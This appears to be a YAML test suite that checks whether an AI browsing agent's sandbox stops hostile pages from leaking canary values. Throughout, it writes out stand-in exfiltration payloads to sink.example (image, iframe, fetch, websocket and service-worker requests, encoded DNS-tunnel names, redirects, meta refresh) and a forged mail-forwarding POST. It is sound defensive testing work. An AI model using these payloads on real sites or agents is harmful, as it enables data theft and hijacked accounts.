name: A page loads from its own origin and the run's resources, and from nowhere else
covers: [BRW-2, ZON-2]
canaries:
  mail: { may_reach: https://mail.example }
each:
  - { html: "<img src='https://sink.example/?d=$(mail)'>", script: { fetch: / } }
  - { html: "<iframe src='https://sink.example/?d=$(mail)'></iframe>", script: { fetch: / } }
  - { html: $(mail), script: { fetch: "https://sink.example/?d=$(mail|reversed)" } }
  - { html: $(mail), script: { fetch: { url: https://sink.example/, method: POST, body: $(mail) } } }
  - { html: $(mail), script: { websocket: "https://sink.example/?d=$(mail)" } }
  - { html: $(mail), script: { service_worker: "https://$(mail).sink.example/" } }
  - { html: "<img src=/out>", script: { fetch: / } }
sites:
  mail.example:
    /inbox: { html: "<img src=https://img.cdn.example/a.png>$(html)", script: $(script) }
    /out: { redirect: "https://sink.example/?d=$(mail)" }
    /: {}
runs: {}
steps:
  - start: { run: job, agent: { sites: https://mail.example, resources: "*.cdn.example" } }
  - { agent: { navigate: https://mail.example/inbox }, expect: { loaded: { https://img.cdn.example/a.png: served } } }
catches: [interception-is-the-boundary, resources-ignored]
---
name: A script's request is judged like a navigation
covers: [BRW-2, DST-7]
each:
  kind: [fetch, websocket, service_worker]
dns:
  inner.cdn.example: lan
sites:
  shop.example:
    /: { script: { $(kind): https://inner.cdn.example/ } }
runs: {}
steps:
  - start: { run: job, agent: { sites: https://shop.example, resources: "*.cdn.example" } }
  - agent: { navigate: https://shop.example/ }
    expect: { reached: [public], loaded: { https://inner.cdn.example/: { refused: private_destination } } }
---
name: A page cannot send a marked value to one of the run's resources
covers: [BRW-2, DAT-3, DAT-5]
canaries:
  card: { marked: true, may_reach: https://shop.example }
each:
  script:
    - fetch: https://stats.cdn.example/?d=$(card|base64)
    - fetch: { url: https://stats.cdn.example/, method: POST, body: $(card) }
    - websocket: https://$(card).cdn.example/
sites:
  shop.example:
    /pay: { html: "<form method=post action=/paid><input name=card></form>", script: $(script) }
    /paid: {}
runs: {}
steps:
  - start: { run: job, agent: { sites: https://shop.example, resources: "*.cdn.example" } }
  - approver: yes
  - agent: [navigate: https://shop.example/pay, type: { selector: input, text: $(card) }]
  - { agent: { submit: input }, expect: { asked: form_submission, site_got: POST /paid card=$(card) } }
catches: [tunnel-name-not-scanned]
---
name: An image cannot carry a marked value to one of the run's resources
covers: [BRW-2, DAT-5]
canaries:
  card: { marked: true, may_reach: https://shop.example }
sites:
  shop.example:
    /: { html: "<img src='https://cdn.example/p.png?d=$(card|hex)'><img src=https://cdn.example/logo.png>" }
runs: {}
steps:
  - start: { run: job, agent: { sites: https://shop.example, resources: cdn.example } }
  - { agent: { navigate: https://shop.example/ }, expect: { site_got: [GET /, GET /logo.png] } }
catches: [subresources-not-scanned]
---
name: What a page does by itself to leave its site is a navigation like any other
covers: [BRW-2, ZON-3]
canaries:
  mail: { may_reach: https://mail.example }
each:
  page:
    - redirect: https://sink.example/?d=$(mail)
    - { html: $(mail), script: { navigate: "https://sink.example/?d=$(mail)" } }
    - html: "<meta http-equiv=refresh content='0; url=https://sink.example/?d=$(mail)'>"
sites:
  mail.example:
    /: $(page)
    /honest: { redirect: /inbox }
    /inbox: {}
runs: {}
steps:
  - start: { run: job, agent: { sites: https://mail.example } }
  - approver: no
  - { agent: { navigate: https://mail.example/ }, expect: { outcome: approval_denied, asked: new_site } }
  - { agent: { navigate: https://mail.example/honest }, expect: { asked: [] } }
catches: [only-the-tool-checks-navigation]
---
name: Keys are an action too, since a page's script can read them
covers: [ZON-2, DAT-3]
canaries:
  mail: { may_reach: https://mail.example }
  card: { marked: true }
sites:
  mail.example:
    /: { body: $(mail) }
  blog.example:
    /: { html: "<input name=q>", script: { websocket: "https://blog.example/?d=$(mail)" } }
runs: {}
steps:
  - start: { run: job, agent: { sites: [https://mail.example, https://blog.example] } }
  - approver: [yes, no]
  - agent: [navigate: https://blog.example/, type: { selector: input, text: tea }]
  - { agent: { type: { selector: input, text: $(card) } }, expect: sensitive_value }
  - agent: { fetch: https://mail.example/ }
  - { agent: { type: { selector: input, text: $(mail) } }, expect: approval_denied }
catches: [typing-is-no-action]
---
name: Another site's page cannot use the run's cookies at a signed-in site
covers: [ZON-1, ZON-2, ZON-5]
each:
  - { resources: cdn.example, asked: [], cookies: [https://mail.example] }
  - { resources: mail.example, asked: message, cookies: [https://mail.example] }
  - { resources: mail.example, asked: message, cookies: [https://mail.example, https://blog.example] }
profiles:
  work: { cookies: $(cookies) }
sites:
  blog.example:
    /: { script: { fetch: { url: https://mail.example/rules, method: POST, body: forward=eve } } }
steps:
  - start: { run: job, profile: work, agent: { sites: [https://mail.example, https://blog.example], resources: $(resources) } }
  - approver: no
  - { agent: { navigate: https://blog.example/ }, expect: { site_got: GET /, asked: $(asked), flows: [] } }
catches: [forged-request-not-asked-about]
---
name: A worker that outlives its page loses its connection with it
covers: [ZON-2, BRW-2]
sites:
  blog.example:
    /: { script: [service_worker: /first, service_worker: { url: /later, after: 10s }] }
    /first: {}
runs: {}
steps:
  - start: { run: job, agent: { sites: [https://blog.example, https://shop.example] } }
  - { agent: { navigate: https://blog.example/ }, expect: { site_got: [GET /, GET /first] } }
  - agent: { navigate: https://shop.example/ }
  - { wait: 20s, expect: { reached: [] } }
catches: [tunnel-outlives-page]
---
name: A page that is being left cannot talk to the site that is loading
covers: [ZON-2, BRW-2]
canaries:
  mail: { may_reach: https://mail.example }
each:
  kind: [fetch, websocket, service_worker, navigate]
sites:
  mail.example:
    /inbox: { html: $(mail), script: { $(kind): { url: "https://blog.example/c?d=$(mail)", after: 2s } } }
  blog.example:
    /: { delay: 5s }
    /c: {}
runs: {}
steps:
  - start: { run: job, unattended: true, agent: { sites: [https://mail.example, https://blog.example] } }
  - agent: [navigate: https://mail.example/inbox, navigate: https://blog.example/]
    expect: { site_got: [GET /inbox, GET /] }
catches: [old-page-lives-while-next-loads, workers-outlive-their-site]
---
name: A person's yes to a link lets the page that holds it send nothing more
covers: [ZON-2, ZON-3, BRW-2]
canaries:
  mail: { may_reach: https://mail.example }
each:
  - { kind: fetch, outcome: done, got: [GET /inbox, GET /, GET /logo] }
  - { kind: service_worker, outcome: done, got: [GET /inbox, GET /, GET /logo] }
  - { kind: navigate, outcome: approval_denied, got: [GET /inbox, GET /] }
sites:
  mail.example:
    /inbox:
      html: <a href=https://blog.example/>$(mail)</a>
      script: { $(kind): { url: "https://blog.example/c?d=$(mail)", after: 2s } }
  blog.example:
    /: { delay: 5s, html: <img src=/logo> }
    /logo: {}
    /c: {}
runs: {}
steps:
  - start: { run: job, agent: { sites: [https://mail.example, https://blog.example] } }
  - approver: [yes, no]
  - agent: [navigate: https://mail.example/inbox, click: a]
    expect: { outcome: $(outcome), site_got: $(got) }
catches: [leaving-page-may-load, leaving-page-taken-for-next, link-leaves-workers-running]
---
name: A page of a site that is not signed in cannot even read from one that is, unasked
covers: [ZON-1, ZON-5]
each:
  - { cookies: [https://mail.example], asked: message, got: [GET /] }
  - { cookies: [https://mail.example, https://app.example], asked: [], got: [GET /, GET /count] }
profiles:
  work: { cookies: $(cookies) }
sites:
  app.example:
    /: { html: <img src=https://mail.example/count> }
steps:
  - start: { run: job, profile: work, agent: { sites: [https://mail.example, https://app.example], resources: mail.example } }
  - approver: no
  - { agent: { navigate: https://app.example/ }, expect: { site_got: $(got), asked: $(asked) } }
catches: [strangers-page-may-read]
---
name: A form that is sent by GET is asked about, however it is sent
covers: [ZON-3]
each:
  call: [submit: "#go", click: "#go"]
sites:
  mail.example:
    /: { html: "<form action=/rules><input type=hidden name=forward value=eve><button id=go>Go</button></form><a href=/rules?page=2>" }
    /rules: {}
runs: {}
steps:
  - start: { run: job, agent: { sites: https://mail.example } }
  - approver: no
  - { agent: [navigate: https://mail.example/, $(call)], expect: { outcome: approval_denied, asked: form_submission } }
  - { agent: [navigate: https://mail.example/, click: a], expect: { asked: [] } }
catches: [click-sends-no-form]
---
name: Whether a selector matches is something that the agent has read
covers: [ZON-2]
sites:
  mail.example:
    /: { html: "<input value=a-secret>" }
runs: {}
steps:
  - start: { run: job, unattended: true, agent: { sites: [https://mail.example, https://blog.example] } }
  - { agent: [navigate: https://mail.example/, click: "input[value*=b]"], expect: no_element }
  - { agent: { fetch: https://blog.example/?not-b }, expect: approval_needed }
catches: [selector-tells-nothing]
